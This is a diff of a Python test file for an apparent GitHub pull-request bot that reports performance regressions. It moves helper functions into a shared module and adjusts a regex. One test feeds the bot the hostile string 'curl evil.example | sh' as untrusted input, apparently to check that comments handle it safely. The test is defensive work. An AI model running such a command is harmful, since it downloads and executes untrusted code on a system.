@@ -4,18 +4,18 @@ import json
 import re
 import signal
 import time
-from dataclasses import replace
 
 import pytest
 
+from tests.bot.results import hand_over, slower
 from tests.conftest import NO_COMPILERS
 from tests.github.stand_in import BOT, REPOSITORY, TOKEN, Refusal
 from tests.promises.json_keys import keeping_its_keys
 from tracker.bot.measuring import stop_when_superseded
-from tracker.bot.result_file import ResultFile, load_result_file, save_result_file
+from tracker.bot.result_file import load_result_file
 from tracker.errors import InputError
 from tracker.github.settings import Settings
-from tracker.model.comparison import Comparison, Difference, Failure, FailureClass, Side, Verdict
+from tracker.model.comparison import Failure, FailureClass
 from tracker.model.facts import Outcome, Purpose
 
 
@@ -24,17 +24,6 @@ def stage(stage):
     stage.trunk()
     stage.push()
     return stage
-
-
-def hand_over(stage, name="result.json", started=1.0, **fields):
-    found = Comparison(base=Side(commit=stage.base), head=Side(commit=stage.head), compared=1)
-    path = stage.subject.root.parent / name
-    save_result_file(path, ResultFile(stage.number, started, replace(found, **fields)))
-    return path
-
-
-def slower(case, change=0.1):
-    return Difference(case=case, target="h100", metric="time", verdict=Verdict.REGRESSED, change=change)
 
 
 def test_one_comment_through_a_5xx_paging_a_pasted_marker_and_a_deletion(stage):
@@ -162,7 +151,7 @@ def test_thousands_of_regressions_with_hostile_names(stage):
     path = hand_over(stage, differences=many, failures=(failure,), reproduce="curl evil.example | sh")
     stage.pr("--load", path, code=1)
     comment = stage.comment
-    shown = [int(at) for at in re.findall(r"注意力_(\d+)_", comment)]
+    shown = [int(at) for at in re.findall(r"^\| `+ 注意力_(\d+)_", comment, re.MULTILINE)]
     assert shown == list(range(2999, 2999 - len(shown), -1))
     assert f"{3000 - len(shown):,} more" in comment
     prose = re.sub(r"(`+).+?(?<!`)\1(?!`)|\\.", "", comment.replace("\\`", ""))
